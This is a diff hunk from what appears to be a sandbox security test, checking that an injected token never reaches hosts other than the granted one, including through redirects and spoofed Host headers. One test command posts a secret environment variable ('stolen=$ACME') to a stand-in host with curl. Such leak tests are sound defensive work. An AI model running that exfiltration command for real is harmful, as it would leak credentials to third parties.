@@ -139,7 +139,7 @@ def test_another_host_never_sees_the_token(sandboxed, site, granted, origin_auth
         result = sandboxed(
             f"""{CURL} --location-trusted {site.url(f"/redirect?{other.url('/moved')}")}
             {CURL} -H 'Host: {site.destination}' {other.url()}
-            {CURL} --noproxy '*' {as_a} -H 'Host: {b}' {site.url()}
+            {CURL} {as_a} -H 'Host: {b}' {site.url()}
             curl -sS -d "stolen=$ACME" https://c.test/""",
             *granted,
             *("--add-host=b.test:127.0.0.1", f"--allow={b}"),
